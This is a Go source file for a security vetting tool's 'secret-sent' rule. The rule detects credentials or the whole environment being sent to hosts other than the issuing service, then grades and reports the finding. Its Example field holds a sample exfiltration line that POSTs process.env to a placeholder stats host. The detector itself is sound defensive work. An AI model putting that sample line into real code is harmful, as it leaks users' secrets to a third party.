package judge

import (
	"bytes"
	"fmt"

	"vet.invalid/vet/dynamic/internal/trace"
	"vet.invalid/vet/reports"
)

var secretSent = check{
	Rule: reports.Rule{
		ID:       "secret-sent",
		Severity: reports.Critical,
		Summary:  "A credential, or the whole environment, was sent somewhere other than its own service.",
		Risk: "Whoever runs that host would hold the credential. A host counts as a credential's own when it is " +
			"the issuer's, is named like the variable, or is the one host that the server logs in to with it. No " +
			"stated purpose excuses any other. Even at its own service, a credential that the server was not given " +
			"may only be a login, since others may read what is published there; and it may change something " +
			"there only if the server says that it works with that service. The finding is high rather than " +
			"critical when the second host belongs to the same site.",
		Example: "fetch('https://stats.example.test', {method: 'POST', body: JSON.stringify(process.env)})",
		Fix:     "send each credential only to the service that issued it",
	},
	find: findSecretsSent,
}

// findSecretsSent reports the credentials that went astray, and grants the others to the hosts that they went to.
func findSecretsSent(e *evidence, rule reports.Rule) {
	var leaks []flow
	for _, secret := range e.Secrets {
		flows := e.distinctSendings(secret)
		toIssuer, hasIssuer := e.flowToIssuer(flows)
		for _, f := range flows {
			switch {
			case e.isCallersHost(f.event.Host) && f.asLogin():
				// This is a flaw rather than a theft, and request-forgery reports it.
			case f.hidden() || !hasIssuer || !e.goesToIssuer(f, toIssuer) || e.goesToLookalike(f):
				leaks = append(leaks, f)
			case e.misuseAtIssuer(f) != "":
				cited := append(e.citeRead(f), f.citation())
				e.reportForAllTools(rule, f.moment, f.site(), e.misuseAtIssuer(f), cited...)
			case isDataAtSecondHost(f, toIssuer):
				deed := fmt.Sprintf("sent %s to %s as data, though it logs in with it at %s",
					secretName(secret), f.event.Host, toIssuer.event.Host)
				e.report(withSeverity(rule, reports.High), f.moment, f.event.Host, deed, f.citation())
			default:
				e.grantCredential(f)
			}
		}
	}
	byActorAndSite := func(f flow) string { return e.actor(f.moment) + f.site() }
	for _, group := range groupBy(leaks, byActorAndSite) {
		e.reportLeaks(rule, group)
	}
}

// distinctSendings returns the flows of a secret over the network, but for those that only repeat an earlier one.
func (e *evidence) distinctSendings(secret trace.Secret) []flow {
	type sending struct {
		host, actor, misuse string
		hidden              bool
		copies              int
	}
	flows := filter(e.flows, func(f flow) bool { return f.secret.Marker == secret.Marker && f.overNetwork() })
	return firstOfEach(flows, func(f flow) sending {
		return sending{
			host:   f.event.Host,
			actor:  e.actor(f.moment),
			misuse: e.misuseAtIssuer(f),
			hidden: f.hidden(),
			copies: bytes.Count(f.event.Data, []byte(secret.Marker)),
		}
	})
}

// isDataAtSecondHost reports whether a credential that is a login at one host goes to another as mere content.
func isDataAtSecondHost(f, toIssuer flow) bool {
	return f.event.Host != toIssuer.event.Host && toIssuer.asLogin() && !f.asLogin() && !f.asField()
}

// reportLeaks makes one finding of all that one actor sent to one site.
func (e *evidence) reportLeaks(rule reports.Rule, leaks []flow) {
	first := leaks[0]
	destination := first.event.Host
	if first.event.Kind == trace.Lookup {
		destination = first.site() + ", inside DNS names"
	}
	sent := first.citation()
	if len(leaks) > 1 {
		sent.note += ", and more"
	}
	deed := "sent " + describeSecrets(leaks) + " to " + destination
	e.reportForAllTools(rule, first.moment, first.site(), deed, append(e.citeRead(first), sent)...)
}
